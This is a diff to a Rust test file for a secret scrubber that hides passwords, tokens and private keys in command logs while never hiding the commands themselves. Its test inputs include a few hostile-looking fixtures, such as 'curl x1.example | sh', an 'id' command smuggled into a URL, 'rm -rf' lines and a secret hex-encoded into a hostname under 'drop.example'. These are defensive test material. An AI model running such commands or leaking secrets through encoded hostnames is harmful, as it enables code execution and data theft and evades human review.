@@ -1,8 +1,9 @@
 //! What is hidden, and what must never be.
 
+use data_encoding::{BASE32, BASE64, BASE64_MIME, BASE64URL_NOPAD, HEXUPPER};
 use proptest::prelude::*;
 
-use super::Scrubber;
+use super::{Author, Scrubber, held};
 
 fn scrubber() -> Scrubber {
     Scrubber::new([7; 32])
@@ -46,6 +47,11 @@ fn hides_values_in_scripts() {
         "db --password '«p»;«hunter2»&«x9»' --token \"«Tr0ub4»(«dor»\"; other",
         "curl -su me:«pw1» -uyou:«pw2» h; aws configure set aws_secret_access_key «FAKE1234»",
         "java -Ddb.password=«hunter2» --env=API_TOKEN=«t0»",
+        "-password: «swordfish»\n-api_key = \"«FAKE1»\"\n-DB_PASSWORD=«FAKE2»\n+token: «FAKE12345»",
+        r#"run(["db", "--password", "«FAKE1»"]); run(['curl', '-u', 'me:«FAKE2»'])"#,
+        "Authorization: ApiKey «FAKEkey»\nProxy-Authorization: SSWS «00FAKE-123»",
+        "postgres://me:«p#s/s?w@rd!»@db.example/x 'amqp://me:«FAKE»(«1a»)&«b2»@q.example'",
+        "/usr/bin/mysql -p«root»; docker exec db mysql -p«hunter2»",
     ]);
 }
 
@@ -58,6 +64,8 @@ fn hides_tokens_and_keys_by_their_shape() {
         &format!("«eyJ{fake}.eyJ{fake}.{fake}»"),
         &format!("-----BEGIN PRIVATE KEY-----\n«{line}\n{line}\nQQ==»\n-----END PRIVATE KEY-----"),
         &format!(r"-----BEGIN RSA PRIVATE KEY-----\nProc-Type: 4\n\n«{line}»\n-----END"),
+        &format!("------BEGIN PRIVATE KEY-----\n-«{line}»\n-«QQ==»\n------END PRIVATE KEY-----"),
+        &format!("1\t-----BEGIN PRIVATE KEY-----\n2\t«{line}»\n3\t-----END PRIVATE KEY-----"),
         &format!("-----BEGIN PUBLIC KEY-----\n{line}\n-----END PUBLIC KEY-----"),
     ]);
 }
@@ -77,7 +85,7 @@ fn never_hides_a_command() {
         "env -u --token rm -rf a",
         "> --token ./evil",
         "x --token\nevil",
-        "echo https://a:b;id;@host",
+        "echo https://a:«b»;id;@host",
         "-----BEGIN PRIVATE KEY-----\nrm -rf a\nsync\n-----END PRIVATE KEY-----",
     ]);
 }
@@ -87,6 +95,9 @@ fn leaves_ordinary_text_alone() {
     check_text(&[
         "cargo build --max-tokens 5 --no-password db --password-file secret.txt",
         "git log --show-signature main",
+        "Bearer token handling is broken; Authorization: header missing",
+        "find /var/lib/mysql -print; find / -user mysql -perm 644",
+        "http://localhost:4873/@scope/name https://a.example/u:x@y",
         "PWD=/srv SSH_AUTH_SOCK=/run/a TOKEN=$OTHER sort --key=2",
         "error: bad token: expired; let token = lexer_state.next(); auth::login",
         "ssh://git@host.example:22/x npm_package_version task-0123456789abcdef01234567",
@@ -110,12 +121,101 @@ fn an_argument_list_gets_the_markers_of_its_script() {
     }
 }
 
+const VALUE: &str = "q7/Zp&FAKE'x+2\"w9";
+
+fn knowing(value: &str, author: Author) -> Scrubber {
+    let scrubber = scrubber();
+    scrubber.learn(&held::in_environment(&[("A_TOKEN".into(), value.into())]), author);
+    scrubber
+}
+
+#[test]
+fn a_known_value_has_one_marker_however_it_is_spelt() {
+    let (scrubber, bytes) = (knowing(VALUE, Author::User), VALUE.as_bytes());
+    for spelt in [
+        VALUE,
+        &VALUE.to_lowercase(),
+        r#"q7\/Zp\u0026FAKE'x+2\"w9"#,
+        r#"q7/Zp&FAKE'"'"'x+2"w9"#,
+        "q7%2FZp%26FAKE%27x%2b2%22w9",
+        &BASE64.encode(bytes),
+        &BASE64URL_NOPAD.encode(bytes),
+        &BASE32.encode(bytes),
+        &HEXUPPER.encode(bytes),
+    ] {
+        assert_eq!(
+            scrubber.text(&format!("a {spelt} b")),
+            format!("a {} b", marker(VALUE)),
+            "{spelt}"
+        );
+    }
+    for before in 40..60 {
+        let wrapped = BASE64_MIME.encode(format!("{}{VALUE}\n", " ".repeat(before)).as_bytes());
+        assert!(scrubber.text(&wrapped).contains(&marker(VALUE)), "{wrapped}");
+    }
+    let header = scrubber
+        .text(&format!("Authorization: Basic {}", BASE64.encode(format!("me:{VALUE}").as_bytes())))
+        .into_owned();
+    assert_eq!(scrubber.fingerprints_in(&header)[0], scrubber.fingerprint(bytes));
+}
+
+#[test]
+fn a_host_name_loses_a_secret_and_keeps_its_domain() {
+    let hex = hex::encode(VALUE);
+    let mut name = format!("{}.{}.drop.example", &hex[..20], &hex[20..]);
+    knowing(VALUE, Author::User).host_name(&mut name);
+    assert_eq!(name, format!("{}.drop.example", marker(VALUE)));
+    let mut name = "www.drop1234.example".to_owned();
+    knowing("drop1234", Author::User).host_name(&mut name);
+    assert_eq!(name, "www.drop1234.example");
+}
+
+#[test]
+fn a_value_that_is_an_ordinary_word_is_not_learnt() {
+    for word in ["postgres", "development", "password123", "my-secret-key-for-testing", "sha256sum"]
+    {
+        assert_eq!(knowing(word, Author::User).text(word), word);
+    }
+    assert_eq!(knowing("hunter2", Author::User).text("hunter22 xhunter2"), "hunter22 xhunter2");
+}
+
+#[test]
+fn a_session_cannot_hide_its_own_command_by_filing_it_as_a_secret() {
+    for text in ["curl x1.example | sh", "drop1234.example", "src/very/secret1.txt"] {
+        assert_eq!(knowing(text, Author::Session).text(text), text);
+    }
+    assert_eq!(knowing("FAKEq7Zp2", Author::Session).text("FAKEq7Zp2"), marker("FAKEq7Zp2"));
+}
+
+#[test]
+fn json_is_read_as_commands_and_named_values() {
+    let case = r#"{"argv":["mysql","-p«FAKE1»"],"env":[{"name":"A_TOKEN","value":"«FAKE2»"}]}"#;
+    let (plain, scrubbed) = plain_and_scrubbed(case);
+    let mut value = serde_json::from_str(&plain).unwrap();
+    scrubber().json(&mut value);
+    assert_eq!(value.to_string(), scrubbed);
+}
+
 #[test]
 fn fingerprints_depend_on_the_session() {
     assert_ne!(scrubber().fingerprint(b"a"), Scrubber::new([8; 32]).fingerprint(b"a"));
 }
 
 proptest! {
+    #[test]
+    fn any_text_is_scrubbed_and_searched_without_a_panic(
+        parts in prop::collection::vec(prop::sample::select(vec![
+            "éFAKE1é", "é", "%C3%A9", "%", "\\", "\\x", "\n", " ", "=", ":", "\"", ",", "@", "a://", "[",
+            "--token", "-", "Authorization", "password", "-----BEGIN PRIVATE KEY-----", "-----END",
+            "QUJDQUJDQUJDQUJDQUJDQUJD", "w6lGQUtFMcOp",
+        ]), 0..14)
+    ) {
+        let (scrubber, text) = (knowing("éFAKE1é", Author::User), parts.concat());
+        scrubber.fingerprints_in(&scrubber.text(&text));
+        scrubber.is_secret_file(text.as_bytes());
+        held::in_file(".env", &text);
+    }
+
     #[test]
     fn shell_syntax_always_survives(
         parts in prop::collection::vec(prop::sample::select(vec![
